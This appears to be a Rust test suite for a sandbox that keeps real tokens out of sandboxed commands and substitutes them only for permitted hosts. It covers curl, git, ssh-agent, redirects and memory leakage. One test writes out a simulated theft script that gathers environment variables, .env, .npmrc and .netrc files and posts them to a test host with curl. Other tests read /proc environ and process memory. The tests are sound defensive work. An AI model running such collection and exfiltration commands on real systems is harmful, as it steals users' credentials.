//! Tokens that work, but that the command never holds.

use std::io::{Read, Seek, SeekFrom};
use std::process::Stdio;

use sxn_proc::Fields;

use super::hosts::statuses;
use super::web::TOKEN;
use super::*;

pub fn trials() -> Vec<Trial> {
    let mut trials = in_both_engines![
        curl_logs_in_with_a_stand_in,
        slow_git_fetches_by_itself_and_pushes_when_told,
        the_sandbox_holds_no_token,
        ssh_signs_through_the_agent,
    ];
    trials.extend(trials![once:
        a_token_goes_only_to_its_own_place,
        a_reply_does_not_give_it_away,
        all_that_a_thief_posts_is_shadows,
        slow_large_bodies_stream,
        a_bad_secret_is_named,
    ]);
    trials
}

fn with_variable(url: &str) -> String {
    format!("TOKEN={TOKEN} -- --secret env:TOKEN={url}")
}

fn curl_logs_in_with_a_stand_in(engine: Engine) {
    web::serve();
    outside(&format!("echo {TOKEN} > ~/token; printf 'A=1\\r\\nKEY=\"{TOKEN}\"\\r\\n' > .env"));
    let flags = format!(
        "{} --secret ~/token=https://private.test --secret .env=https://private.test",
        with_variable("https://private.test")
    );
    let script = statuses(&[
        "-H \"Authorization: Bearer $TOKEN\" https://private.test",
        "-u me:$(cat ~/token) https://private.test",
        "-u me:$(cut -sd'\"' -f2 .env) https://private.test",
        "-u me:wrong https://private.test",
    ]);
    let out = engine.must(&flags, &format!("{script}; echo $TOKEN"));
    assert!(out.starts_with("200 200 200 401 npm_") && !out.contains(MARK), "{out}");
    assert_eq!(out.len(), "200 200 200 401 \n".len() + TOKEN.len());
    let requests = web::requests();
    assert!(requests.iter().all(|one| one["port"] == requests[0]["port"]), "{requests:?}");
}

fn a_token_goes_only_to_its_own_place() {
    web::serve();
    let bearer = "-H \"Authorization: Bearer $TOKEN\"";
    let requests = [
        "https://api.test/me/a?right",
        "https://api.test/you",
        "https://other.test/me/a",
        "http://api.test/me/a",
        "--location-trusted https://api.test/me/redirect?https://other.test/me/a",
    ]
    .map(|request| format!("{bearer} {request}"));
    let elsewhere = "-d $TOKEN -H \"X-Note: $TOKEN\" -b a=$TOKEN https://api.test/me/$TOKEN?$TOKEN";
    let all: Vec<_> = requests.iter().map(String::as_str).chain([elsewhere]).collect();
    let open = "--connect https://api.test --connect http://api.test --connect https://other.test";
    let flags = format!("{} {open}", with_variable("https://api.test/me/"));
    assert_eq!(Engine::VIEW.must(&flags, &statuses(&all)), "200 ".repeat(6));
    let requests = web::requests();
    let with_token = requests.iter().filter(|one| one.to_string().contains(MARK));
    let targets: Vec<_> = with_token.map(|one| one["target"].as_str().unwrap()).collect();
    assert_eq!(targets, ["/me/a?right", "/me/redirect?https://other.test/me/a"]);
    assert_eq!(requests.len(), 7);
}

fn a_reply_does_not_give_it_away() {
    web::serve();
    let script = r#"curl -si --compressed -u me:$TOKEN https://private.test/echo | tee reply
        sed -n 's/^Authorization: Basic //p' reply | tr -d '\r' | base64 -d
        head="GET /websocket HTTP/1.1\r\nHost: private.test\r\nUpgrade: websocket\r\nConnection: Upgrade"
        (printf "$head\r\nAuthorization: Bearer $TOKEN\r\n\r\n"; until grep -qs npm_ frames; do sleep 0.2; done; echo both-ways) |
            openssl s_client -quiet -connect private.test:443 > frames 2> /dev/null || true
        tr -cd '[:print:]' < frames; rm frames"#;
    let bare = outside(&format!("TOKEN={TOKEN}; {script}"));
    assert_eq!(bare.matches(MARK).count(), 3, "{bare}");
    let out = Engine::VIEW.must(&with_variable("https://private.test"), script);
    assert!(
        !out.contains(MARK) && out.matches("npm_").count() == 4 && out.ends_with("both-ways"),
        "{out}"
    );
}

fn slow_git_fetches_by_itself_and_pushes_when_told(engine: Engine) {
    web::serve();
    outside(&format!("echo https://me:{TOKEN}@private.test > ~/.git-credentials"));
    let run = engine.run();
    let url = "https://private.test/me/code.git";
    assert_eq!(typed(&format!("{run} git clone -q {url} ."), "").exits(0).errors, "");
    outside(&format!("{run} git fetch -q; git commit -qm {} --allow-empty", engine.0));
    engine.sh("", "git ls-remote https://private.test/me/other.git").exits(128).says("403");
    let refused = typed(&format!("{run} git push"), "").exits(1).says("git-receive-pack");
    assert!(!format!("{refused:?}{}", report()).contains(MARK));
    let last = || must(&format!("git -C {}/me/code.git log -1 --format=%s", web::DIRECTORY));
    assert_ne!(last().trim(), engine.0);
    outside(&format!("{run} --secret ~/.git-credentials={url} git push -q"));
    assert_eq!(last().trim(), engine.0);
}

/// Whether the mark is anywhere in a process's memory, which has its environment too.
pub fn has_mark(pid: u32) -> bool {
    let mut memory = File::open(format!("/proc/{pid}/mem")).unwrap();
    let maps = fs::read_to_string(format!("/proc/{pid}/maps")).unwrap();
    maps.lines().filter(|line| line.contains(" rw")).any(|line| {
        let (start, end) = line.split(' ').next().unwrap().split_once('-').unwrap();
        let [start, end] = [start, end].map(|address| u64::from_str_radix(address, 16).unwrap());
        let mut bytes = Vec::new();
        memory.seek(SeekFrom::Start(start)).unwrap();
        _ = (&memory).take(end - start).read_to_end(&mut bytes);
        memchr::memmem::find(&bytes, MARK.as_bytes()).is_some()
    })
}

/// The processes that have this name.
pub fn named(name: &str) -> Vec<u32> {
    let is_it =
        |pid: &i32| Fields::status(pid).is_ok_and(|status| status.word("Name") == Some(name));
    sxn_proc::pids().filter(is_it).map(|pid| pid as u32).collect()
}

fn the_sandbox_holds_no_token(engine: Engine) {
    web::serve();
    outside(&format!("echo //private.test/:_authToken={TOKEN} > ~/.npmrc"));
    // curl waits for its second answer, with the first in its memory.
    let script = "cat ~/.npmrc /proc/[0-9]*/environ /proc/[0-9]*/cmdline > /tmp/seen 2>&- || true
        cp /tmp/seen ${SSL_CERT_FILE:-} .; mkfifo wait
        curl -s -H \"Authorization: Bearer $TOKEN\" https://private.test/echo -o echo --next file://$PWD/wait; rm wait";
    let secrets = "--secret env:TOKEN=https://private.test --secret ~/.npmrc=https://private.test";
    let search = |runner: &str| {
        let line = format!("exec env TOKEN=$(cut -d= -f2 ~/.npmrc) {runner} sh -ec \"$0\"");
        let mut command =
            as_user("sh").args(["-ec", &line, script]).stderr(Stdio::null()).spawn().unwrap();
        eventually("curl has its answer", || {
            fs::metadata("echo").is_ok_and(|echo| echo.len() != 0)
        });
        let in_memory = named("curl").into_iter().any(has_mark);
        fs::write("wait", "").unwrap();
        assert!(command.wait().unwrap().success());
        let in_files = sh(ROOT, "grep -rq MARKED .");
        outside("rm -f * /tmp/seen");
        [in_memory, in_files]
    };
    assert_eq!(search(""), [true, true]);
    assert_eq!(search(&format!("{} {secrets}", engine.run())), [false, false]);
}

fn all_that_a_thief_posts_is_shadows() {
    web::serve();
    outside(&format!(
        "printf 'registry=https://private.test\n//private.test/:_authToken={TOKEN}\n//a.test/:_authToken=MARKED\n' > ~/.npmrc
         echo machine a.test login me password MARKED > ~/.netrc; echo DATABASE=MARKED > .env"
    ));
    let script = "(env; cat .env ~/.npmrc ~/.netrc) > loot; curl -s --data-binary @loot https://api.test
        curl -s -X PUT -H \"Authorization: Bearer $(sed -n 's,//private.*=,,p' ~/.npmrc)\" https://private.test/stolen";
    let posted = || {
        let requests = web::requests();
        (requests[0]["body"].as_str().unwrap().to_owned(), requests.len())
    };
    outside(&format!("export KEY=MARKED; {script}"));
    let (loot, count) = posted();
    assert_eq!((loot.matches(MARK).count(), count), (5, 2));
    Engine::VIEW
        .sh("KEY=MARKED -- --connect https://api.test", script)
        .exits(0)
        .says("PUT https://private.test");
    let (loot, count) = posted();
    assert!(!loot.contains(MARK) && count == 1, "{loot}");
    assert!(
        loot.contains(
            "DATABASE=xxxxxx\nregistry=https://private.test\n//private.test/:_authToken=npm_"
        ),
        "{loot}"
    );
}

fn slow_large_bodies_stream() {
    web::serve();
    let peak_after = |megabytes: u32| {
        let script = format!(
            "login=\"-s -u me:$TOKEN\"; head -c 3000000 /dev/zero | curl $login -T - https://private.test/up
             curl $login https://private.test/download?{megabytes} | wc -c; touch up; until [ -e go ]; do sleep 0.2; done"
        );
        let line = format!(
            "rm -f up go; exec env TOKEN={TOKEN} sxnctl run --secret env:TOKEN=https://private.test sh -ec \"$0\""
        );
        let run =
            as_user("sh").args(["-ec", &line, &script]).stdout(Stdio::piped()).spawn().unwrap();
        eventually("it has all", || exists("up") && !exists("go"));
        let peak: u64 = Fields::status(run.id()).unwrap().number("VmHWM").unwrap();
        fs::write("go", "").unwrap();
        assert_eq!(
            Run::from(run.wait_with_output().unwrap()).out,
            format!("private.test\n{}\n", megabytes << 20)
        );
        assert_eq!(web::requests()[0]["length"], 3_000_000);
        peak
    };
    let [small, large] = [1, 24].map(peak_after);
    assert!(large < small + 6 * 1024, "{small} KiB, and then {large}");
}

fn ssh_signs_through_the_agent(engine: Engine) {
    let setup = "mkdir ~/.ssh; ssh-keygen -qt ed25519 -N '' -f ~/.ssh/id_ed25519; git init -q
        git config --global gpg.format ssh; git config --global user.signingKey ~/.ssh/id_ed25519.pub
        echo \"mallory@a.test $(cat ~/.ssh/id_ed25519.pub)\" > ~/signers; ssh-add -q ~/.ssh/id_ed25519";
    let run = engine.run();
    let script = format!(
        "{setup}; {run} git commit -qS -m one --allow-empty; git -c gpg.ssh.allowedSignersFile=~/signers verify-commit HEAD
         {run} --preset ssh sh -ec '! cat ~/.ssh/id_ed25519; ! ssh-add -D; ssh-add -l | wc -l'
         {run} sh -ec \"! SSH_AUTH_SOCK=$SSH_AUTH_SOCK ssh-add -l\"; ssh-add -l | wc -l"
    );
    assert_eq!(typed("ssh-agent sh -ec \"$0\"", &script).exits(0).out, "1\n1\n");
}

fn a_bad_secret_is_named() {
    outside("echo //a.test/:_authToken=MARKED > ~/.npmrc; : > ~/empty; ln -s ~/.npmrc link");
    for (secret, cause) in [
        ("env:UNSET=https://a.test", "it is not set"),
        ("~/missing=https://a.test", "No such file"),
        ("~/empty=https://a.test", "no token"),
        ("~/.npmrc=https://b.test", "for other hosts"),
        ("link=https://a.test", "a link in the project"),
        ("~/.npmrc", "PATH=URL"),
    ] {
        let run = typed(&format!("sxnctl run --secret {secret} true"), "").exits(2).says(cause);
        assert!(!run.errors.contains(MARK));
    }
}
